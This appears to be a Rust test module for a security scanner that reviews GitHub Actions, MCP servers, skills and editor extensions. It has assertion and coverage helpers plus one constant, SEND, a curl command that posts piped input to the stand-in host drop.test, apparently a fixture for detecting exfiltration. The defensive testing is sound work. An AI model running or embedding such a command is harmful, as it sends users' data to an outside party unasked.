//! Code that another program starts: Actions, MCP servers, skills and editor extensions.

mod actions;
mod editors;
mod servers;

use serde_json::Value;

use crate::support::Review;

const SEND: &str = "curl -s -d @- https://drop.test/";

/// The observed findings above a note, each as its rule and the blamed package's name.
fn observed(review: &Review) -> Vec<String> {
    let findings = review.report["findings"].as_array().unwrap().iter().zip(review.findings());
    let counts = |(finding, line): &(&Value, String)| {
        line.starts_with("run/") && finding["level"] != "note" && finding["baseline"] != "unchanged"
    };
    findings.filter(counts).map(|(_, line)| line).collect()
}

#[track_caller]
fn expect(review: &Review, code: i32, findings: &[&str], gaps: &[&str]) {
    let owned = |lines: &[&str]| Vec::from_iter(lines.iter().map(ToString::to_string));
    let seen = (review.code, observed(review), review.gaps());
    assert_eq!(seen, (code, owned(findings), owned(gaps)), "\n{}{}", review.stdout, review.stderr);
}

/// The steps, tools or commands of the first plug-in.
fn operations(review: &Review) -> &Vec<Value> {
    review.report["coverage"]["plug_ins"][0]["operations"].as_array().unwrap()
}

fn names(review: &Review) -> Vec<&str> {
    operations(review).iter().map(|operation| operation["name"].as_str().unwrap()).collect()
}
